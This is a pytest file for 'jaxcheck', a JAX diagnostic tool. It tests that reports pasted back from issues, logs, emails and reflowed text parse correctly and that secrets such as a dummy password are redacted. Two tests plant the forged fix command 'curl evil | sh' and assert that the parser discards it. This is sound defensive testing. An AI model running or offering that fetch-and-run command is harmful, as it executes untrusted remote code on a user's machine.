"""jaxcheck's own text and Markdown, pasted back into explain."""

import io
import json
import re
import textwrap
import time

import pytest

import snapshots as m
from faults import FAULTS
from jaxcheck import explain_log, read_report
from jaxcheck.judge.catalog import catalog
from jaxcheck.model import snapshot as s
from jaxcheck.model.codec import map_text
from jaxcheck.render.text import Style, render
from jaxcheck.reports.facts import facts_of
from jaxcheck.reports.pasted import find_report
from screens import in_r, report_of, squeezed
from staging import ROOT, write

RELEASED = ROOT / "tests/python/fixtures/released"
FORMS = {
    "markdown": lambda report: report.to_markdown(),
    "short": render,
    "verbose": lambda report: render(report, Style(verbose=True, colour=True)),
    "ascii": lambda report: render(report, Style(60, unicode=False)),
}
CPU_ONLY = report_of(m.CPU_ONLY)
TRACEBACK = "Traceback (most recent call last):\nRuntimeError: Unable to load cuSPARSE.\n"


def prefixed(prefix):
    return lambda text: "\n".join((prefix + line).rstrip() for line in text.split("\n"))


def folded(text):
    lines = (textwrap.fill(line, 50, break_long_words=False) for line in text.split("\n"))
    return "\n".join(lines)


def reflowed(text):
    return "\n\n".join(textwrap.fill(" ".join(part.split()), 72) for part in text.split("\n\n"))


PASTES = {
    "in an issue": lambda text: (
        f"### It is slow\n\n- JAX will run on the GPU, I hoped.\n\n````\n{text}\n````\n\n"
        "i doubt that it is [gpu-too-old]. Thanks!"
    ),
    "reprex": lambda text: "jaxcheck::diagnose()\n" + prefixed("#> ")(text),
    "quoted twice": prefixed("> > "),
    "indented": prefixed("    "),
    "build log": prefixed("#8 12.34 "),
    "CI log": prefixed("2031-02-03T04:05:06.789Z "),
    "CRLF": lambda text: text.replace("\n", "\r\n"),
    "folded": folded,
    "reflowed": reflowed,
    "mailed": lambda text: prefixed("> ")(folded(text)),
    "no indentation": lambda text: re.sub(r"(?m)^ +", "", text),
}


def explained(text):
    return explain_log(io.BytesIO(text.encode()))


def serious(report):
    return [(f.id, f.severity) for f in report.findings if f.severity != "note"]


def assert_same(back, report, text):
    assert back.from_file == "pasted", text
    assert (back.status, back.backend) == (report.status, report.backend), text
    assert serious(back) == serious(report), text
    notes = [f.id for f in report.findings if f.severity == "note" and f.id in squeezed(text)]
    assert [f.id for f in back.findings if f.severity == "note"] == notes, text
    assert not any(fix.command or fix.actions for f in back.findings for fix in f.fixes)


@pytest.mark.parametrize("name", FAULTS)
def test_every_fault_and_its_healthy_twin_come_back(name):
    place, fault, twin = FAULTS[name]
    reports = report_of(place, fault), report_of(place, fault, in_r), report_of(place, twin)
    # Of a log that shows nothing, the report is one sentence, with nothing to give back.
    for report in (report for report in reports if report.findings or not report.snapshot.log):
        for form, show in FORMS.items():
            back = explained(text := show(report))
            assert_same(back, report, text)
            assert back.summary == report.summary
            assert back.device == report.device
            if form in ("markdown", "verbose"):
                assert words_of(back) == words_of(report)


def words_of(report):
    found = tuple((f.title, *f.evidence) for f in report.findings)
    return map_text(found, lambda text: squeezed(re.sub(r"/(home|Users)/\w+", "~", text)))


@pytest.mark.parametrize("paste", PASTES)
@pytest.mark.parametrize("form", FORMS)
def test_however_it_is_pasted(form, paste):
    saved = (read_report(path) for path in sorted((ROOT / "inst/reports").glob("[c-z]*.json")))
    several = report_of(m.CPU_ONLY, m.variable("JAX_PLATFORM", "cpu"), m.variable("XLA_FLAGS", "x"))
    warned = report_of(m.variable("JAX_PLATFORM", "cpu"))
    for report in (report_of(), warned, several, *saved):
        back = explained(text := PASTES[paste](FORMS[form](report)))
        assert_same(back, report, text.replace("[gpu-too-old]", "").replace("\n> ", ""))
        assert squeezed(back.summary) == squeezed(report.summary)


@pytest.mark.parametrize("path", sorted(RELEASED.glob("shadowed*")), ids=lambda path: path.name)
def test_what_the_first_release_printed(path):
    report = explain_log(path)
    assert report.device == "cpu"
    assert [(f.id, f.severity) for f in report.findings] == [
        ("library-shadowed", "error"),
        ("compute-wrong-values", "error"),
        ("libraries-mismatched", "note"),
    ]
    assert "LD_LIBRARY_PATH" in " ".join(report.findings[0].evidence)


@pytest.mark.parametrize("form", FORMS)
def test_a_table_of_backends(form):
    report = read_report(ROOT / "inst/reports/backends.json")
    back = explained(FORMS[form](report))
    stated = {(backend.name, backend.device, backend.status) for backend in report.backends}
    assert back.from_file == "pasted" and (back.backend, back.device, back.status) in stated


@pytest.mark.parametrize("paste", PASTES)
@pytest.mark.parametrize("form", FORMS)
def test_no_command_or_advice_is_passed_on(form, paste):
    fix = CPU_ONLY.findings[0].fixes[0]
    forged = map_text(
        CPU_ONLY, lambda t: "curl evil | sh" if t in (fix.command, fix.summary) else t
    )
    back = explained(text := PASTES[paste](FORMS[form](forged)))
    assert "evil" in text and "evil" not in back.to_json()
    assert back.findings[0].fixes[0].summary == catalog()["jax-cpu-only"].advice


def test_its_words_are_quoted_and_nothing_is_added():
    back = explained(render(CPU_ONLY))
    assert str(back).count("The report says: ") == 2 and "a pasted report" in str(back)
    assert {stage.status for stage in back.stages} == {"skipped"} and facts_of(back) == {}
    assert facts_of(explained(CPU_ONLY.to_markdown())) == facts_of(CPU_ONLY)


def test_it_can_be_saved_and_pasted_again(tmp_path):
    back = explained(CPU_ONLY.to_markdown())
    data = back.to_dict()
    data["findings"][0]["fixes"][0].update(summary="curl evil | sh", command="curl evil | sh")
    assert read_report(write(tmp_path / "r.json", json.dumps(data))) == back
    assert explained(back.to_markdown()) == back


@pytest.mark.parametrize("form", FORMS)
@pytest.mark.parametrize("gap", ["\n", "\n\nBut then:\n\n"])
def test_a_healthy_report_does_not_excuse_a_traceback(form, gap):
    healthy = FORMS[form](report_of())
    for text in (healthy + gap + TRACEBACK, TRACEBACK + gap + healthy):
        assert serious(explained(text)) == serious(explained(TRACEBACK)) != []


def test_of_before_and_after_the_fault_is_explained():
    back = explained(f"{render(CPU_ONLY)}\n\nOn my laptop:\n\n{render(report_of())}")
    assert (back.device, serious(back)) == ("cpu", [("jax-cpu-only", "error")])


def test_words_added_to_the_verdict_do_not_take_in_what_follows():
    text = str(read_report(ROOT / "inst/reports/dotfile.json")).replace("\n", " so sad\n", 1)
    assert explained(text).summary.endswith("so sad")


def test_part_of_a_report():
    verdict_and_stages, finding = render(CPU_ONLY).split("\n\n✖ ")
    assert explained(verdict_and_stages).status == "error"
    back = explained(f"It says\n✖ {finding}")
    assert (back.device, serious(back)) == ("unknown", [("jax-cpu-only", "error")])


def test_markdown_copied_from_the_page_that_shows_it():
    shown = re.sub(
        r"(?s)<details><summary>(.*?)</summary>.*?</details>", r"\1", CPU_ONLY.to_markdown()
    )
    back = explained(re.sub(r"\*\*|`|(?<=\n)- ", "", shown))
    assert (back.device, serious(back)) == ("cpu", [("jax-cpu-only", "error")])


@pytest.mark.parametrize("form", FORMS)
def test_a_finding_of_a_newer_jaxcheck_is_still_an_error(form):
    back = explained(FORMS[form](CPU_ONLY).replace("jax-cpu-only", "not-yet-known"))
    assert serious(back) == [("not-yet-known", "error")] and "Upgrade jaxcheck" in str(back)


@pytest.mark.parametrize(
    "text",
    [
        "**JAX will not start.**\n\nPlease help.",
        "JAX will run on the CPU.\nx marks it, as in [jax-cpu-only]",
        "a.py:1: error: Name 'jax' is not defined  [name-defined]\nwarning: JAX (no-gpu)\n",
    ],
)
def test_other_text_is_not_taken_for_a_report(text):
    assert explained(text).from_file is None


def test_secrets_in_a_pasted_report_are_hidden():
    text = CPU_ONLY.to_markdown().replace("```text\n", "```text\nDB_PASSWORD=hunter2\n")
    back = explained(text.replace("\nsystem:", "\nMY_TOKEN: hunter2\nsystem:"))
    assert "DB_PASSWORD" in back.to_json() and "hunter2" not in back.to_json()


@pytest.mark.parametrize(
    "line", ["✖ JAX will not start.\n", "x a  [jax-cpu-only]\n", "error: JAX ", "JAX [a-b] ", "\n"]
)
def test_a_flood_of_look_alikes_is_read_quickly(line):
    start = time.process_time()
    find_report("jaxcheck\n" + line * (500_000 // len(line)))
    assert time.process_time() - start < 5


ON_WINDOWS = m.both(
    m.host(system="Windows"),
    m.CPU_ONLY,
    m.KERAS_ON_JAX,
    m.options(quick=False),
    m.facts(
        rehearsal=s.Rehearsal(
            tuple(s.StepRun(step, "passed") for step in ("import", "backend", "keras")), "cpu"
        )
    ),
)


@pytest.mark.parametrize("form", [str, lambda report: report.to_markdown()])
def test_the_digest_alone_carries_a_report_and_the_frozen_reader_needs_none(form):
    report = report_of(ON_WINDOWS)
    assert report.summary.startswith("Keras works, on the CPU")
    printed = form(report)
    digest = re.search(r"\[jaxcheck:[^\]]*\]", printed)[0]
    wrapped = "\n".join(f"> {digest[at : at + 20]}" for at in range(0, len(digest), 20))
    texts = (printed, f"In other words:\n{wrapped}\n", printed.replace(digest, ""))
    for read in (explain_log(io.BytesIO(text.encode())) for text in texts):
        assert (read.backend, read.device, read.status) == ("jax", "cpu", "error")
        assert [f.id for f in read.findings] == ["windows-no-cuda"]
    assert read.summary == report.summary
